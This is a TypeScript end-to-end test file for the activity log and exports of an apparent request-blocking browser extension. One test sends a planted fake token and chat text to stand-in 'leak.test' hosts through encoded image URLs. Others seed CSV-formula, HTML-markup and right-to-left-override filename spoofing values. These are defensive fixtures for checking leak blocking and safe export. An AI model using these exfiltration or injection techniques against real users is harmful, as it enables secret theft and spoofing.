import { createHash } from 'node:crypto';
import type { Page } from 'playwright-core';
import { beforeAll, describe, expect, test } from 'vitest';
import { getLogInfo } from '../../../src/protocol/options-routes';
import { updateSite } from '../../../src/protocol/ui-routes';
import { runSluice } from '../../command/run-sluice';
import {
  BROWSERS,
  FULL,
  launch,
  type Sink,
  type Site,
  startSink,
  startSite,
  type Tab,
  type TestBrowser,
  until,
} from '../../harness';
import { decision, finding } from '../../unit/options/entries';
import { violationsOf } from '../surfaces/accessibility';
import {
  button,
  CHAT_PAGE,
  downloadFrom,
  expectText,
  fateOf,
  goTo,
  openOptions,
  textbox,
} from './options-page';
import { seedLog } from './seed-log';
import { ENCODINGS, storedData, tracesOf } from './stored-data';

const TOKEN = [
  'ghp',
  createHash('sha256').update('planted').digest('base64').replace(/\W/g, '').slice(0, 36),
].join('_');
const TYPED = 'zebra quartz mango velvet oyster';
const UNKNOWN = 'walrus pickle ember';

describe.runIf(BROWSERS.includes('chromium'))('the Activity view', () => {
  let browser: TestBrowser;
  let sink: Sink;
  let site: Site;
  let chat: Tab;
  let page: Page;
  const fate = (name, path = '/harbour.png') => fateOf(browser, sink, chat, sink.url(name, path));
  const list = () => page.getByRole('listbox', { name: 'Records' });
  const rows = () => list().getByRole('option');
  const count = (text) => page.getByRole('heading', { name: text, exact: true }).waitFor();

  beforeAll(async () => {
    [browser, sink, site] = await Promise.all([
      launch('chromium'),
      startSink(),
      startSite({ '/': CHAT_PAGE }),
    ]);
    await browser.sluice.protect(site.origin, { mode: 'strict' });
    await browser.sluice.call(updateSite, { origin: site.origin, mode: 'standard' });
    chat = await browser.open(site.url('/'));
    page = await openOptions(browser, 'activity/records');
    return () => Promise.all([browser.close(), sink.close(), site.close()]);
  });

  test('decisions and changes appear as they happen, with who decided', async () => {
    expect(await fate('pictures')).toBe('ask');
    await browser.sluice.answer(await browser.sluice.waitForItem('pictures.test'), 'always');
    expect(await fate('pictures', '/meadow.png')).toBe('sent');
    for (const row of [
      /Asked\s+http:\/\/pictures\.test.*\s+Image · chat\.test:\d+\s+Sluice/,
      /Allowed\s+http:\/\/pictures\.test.*\s+.*\s+You/,
      /Allowed\s+http:\/\/pictures\.test.*\s+.*\s+Earlier answer/,
      /Always allowed until .*: http:\/\/pictures\.test.*\(images\)/,
      'Mode loosened from Strict to Standard',
      'Site protected, in Strict mode',
    ]) {
      await expectText(rows(), row);
    }
    await expectText(page.getByRole('region', { name: 'Top destinations' }), 'pictures.test');
    await page.getByRole('img', { name: /^[1-9] allowed, 1 asked, 0 blocked$/ }).waitFor();
  });

  test('a record can be found, undone, and made into a rule', async () => {
    await page.getByLabel('Decided by').selectOption('person');
    await textbox(page, 'Search').fill('PICTURES');
    await count('1 record');
    await rows().click();
    await page.getByText('Technical details').click();
    await expectText(
      page.locator('.record-details'),
      /Your answer\s+Always allow[\s\S]*Rules in use\s+[0-9a-f]{64}/,
    );
    await button(page, 'Undo this answer').click();
    await page.getByText('Undone.').waitFor();
    expect(await fate('pictures', '/glacier.png')).toBe('ask');

    await page.getByText('Make a rule').click();
    await button(page, 'Add').click();
    await page.getByText('is now blocked').waitFor();
    expect(await fate('pictures', '/orchard.png')).toBe('block');
    expect(await violationsOf(page)).toEqual([]);
    await button(page, 'Clear filters').click();
    await expectText(rows(), 'Added to your rules: block.pictures.test');
    await expectText(rows(), /You undid your answer for pictures\.test:\d+\. It was: Always allow/);
  });

  test('it opens on a summary, from which an answer is undone and its records are found', async () => {
    expect(await fate('maps')).toBe('ask');
    await browser.sluice.answer(await browser.sluice.waitForItem('maps.test'), 'always');
    expect(await fate('collector', `/p.png?k=${TOKEN}`)).toBe('block');
    await goTo(page, 'Activity');
    await expectText(
      page.getByRole('list', { name: 'In this period' }),
      /1 leak stopped\s+0 leaks got out\s+2 questions asked/,
    );
    const destination = (host) => page.getByRole('listitem').filter({ hasText: host });
    await expectText(destination('pictures.test'), 'You have undone this.');
    expect(await violationsOf(page)).toEqual([]);
    await button(destination('maps.test'), 'Undo this answer').click();
    await expectText(destination('maps.test'), 'Undone.');
    expect(await fate('maps', '/meadow.png')).toBe('ask');
    await button(destination('collector.test'), 'Show records').click();
    await count('1 record');
    await button(page, 'Clear filters').click();
  });

  test('no store and no export holds a secret or conversation text, clear or encoded', async () => {
    await chat.type('textarea', TYPED);
    await chat.press('Enter');
    const planted = [TOKEN, TYPED, UNKNOWN];
    const urls = planted.flatMap((value) => [
      ...Object.values(ENCODINGS).flatMap((encode) => [
        sink.url('leak', `/p.png?d=${encode(value)}`),
        sink.url('leak', `/${encode(value)}/p.png?${encode(value)}`),
      ]),
      sink.url(`${value.replaceAll(' ', '-').toLowerCase()}.leak.test`),
      sink.url(`${ENCODINGS.hex(value).slice(0, 60)}.leak.test`),
    ]);
    urls.push(sink.url(`${TYPED.replaceAll(' ', '-')}.test`));
    await chat.evaluate(
      (all) => document.body.append(...all.map((src) => Object.assign(new Image(), { src }))),
      urls,
    );
    await until(
      async () =>
        (await browser.sluice.waiting((item) => urls.includes(item.subject.url))).length === urls.length,
    );
    const items = await browser.sluice.waiting((item) => urls.includes(item.subject.url));
    // The search works: what waits in memory does hold the values.
    expect(planted.filter((value) => tracesOf([value], JSON.stringify(items)).length > 0)).toEqual(planted);
    const kinds = items.flatMap((item) => item.findings.map(({ kind }) => kind));
    expect(kinds).toEqual(expect.arrayContaining(['secret', 'conversation']));
    for (const item of items) {
      const grantable = item.grantOrigins.length > 0 && item.findings.length > 0;
      const answer = item.verdict === 'block' ? 'override' : grantable ? 'always' : 'once';
      // A grant also answers the other items of its host.
      await browser.sluice.answer(item, answer).catch(() => {});
    }

    await page.bringToFront();
    const exports = [
      await downloadFrom(page, 'Export signed log (JSON Lines)'),
      await downloadFrom(page, 'Export CSV'),
    ];
    await goTo(page, 'Settings');
    exports.push(await downloadFrom(page, 'Export settings'));
    const everything = [await storedData(browser), ...exports.map(({ text }) => text)];
    expect(everything.slice(0, 3).map((text) => text.includes('leak.test'))).toEqual([true, true, true]);
    expect(everything.map((text) => tracesOf(planted, text))).toEqual([[], [], [], []]);
  });

  test('captured text stays text, on the page and in the CSV', async () => {
    const markup = `<img src="${sink.url('markup')}">`;
    const findings = [{ ...finding('a'), reason: `text from ${markup}\u202Efdp.exe` }];
    await seedLog(browser, 1, [decision({ destination: '=HYPERLINK("x")\u200B', findings })]);
    await goTo(page, 'Activity');
    await goTo(page, 'All records');
    await rows().filter({ hasText: 'HYPERLINK' }).click();
    await expectText(page.locator('.record-details'), `${markup}U+202Efdp.exe`);
    await page.getByRole('region', { name: 'Top destinations' }).getByText('leak.test').first().waitFor();
    await textbox(page, 'Search').fill('hyperlink');
    const lines = (await downloadFrom(page, 'Export CSV')).text.trimEnd().split('\r\n');
    expect(lines).toEqual([
      expect.stringContaining('seq,time'),
      expect.stringContaining(`,"'=HYPERLINK(""x"")\\u{200b}",`),
    ]);
    expect(sink.hits('markup')).toEqual([]);
  });

  test('after pruning, the export verifies against the fingerprint on the page', async () => {
    await seedLog(browser, 150, [decision()]);
    await goTo(page, 'Settings');
    await textbox(page, 'Most records').fill('5');
    await button(page, 'Save').click();
    await expectText(page.getByRole('alert'), 'from 100 to 250,000');
    await textbox(page, 'Most records').fill('100');
    await button(page, 'Save').click();
    await page.getByText('The log holds 100 records.').waitFor();

    await goTo(page, 'Activity');
    await goTo(page, 'All records');
    const { path } = await downloadFrom(page, 'Export signed log (JSON Lines)');
    const fingerprint = await until(() => page.locator('.fingerprint').innerText());
    expect(runSluice(['audit', 'verify', path, '--fingerprint', fingerprint])).toMatchObject({
      status: 0,
      stdout: expect.stringMatching(/^OK: 100 records.*\nPruned/),
    });
  });

  test.runIf(FULL)(
    'with 100,000 records it draws few rows, reaches the last by keyboard, and searches all',
    async () => {
      await goTo(page, 'Settings');
      await textbox(page, 'Most records').fill('100,000');
      await button(page, 'Save').click();
      await page.getByText('Saved.').waitFor();
      await button(page, 'Clear the log').click();
      await button(page, 'Clear the log').click();
      await page.getByText('The log holds 1 record.').waitFor();
      await seedLog(browser, 1, [decision({ destination: 'https://needle.example/' })]);
      await seedLog(browser, 99_998, [decision(), decision({ verdict: 'allow' })], { chained: false });
      expect((await browser.sluice.call(getLogInfo, {})).records).toBe(100_000);

      await goTo(page, 'Activity');
      await goTo(page, 'All records');
      await count('100,000 records');
      await list().press('End');
      await expectText(list().getByRole('option', { selected: true }), 'Cleared the activity log');
      expect(await rows().count()).toBeLessThan(40);
      await textbox(page, 'Search').fill('needle');
      await count('1 record');
      await expectText(rows(), 'needle.example');
    },
    300_000,
  );
});
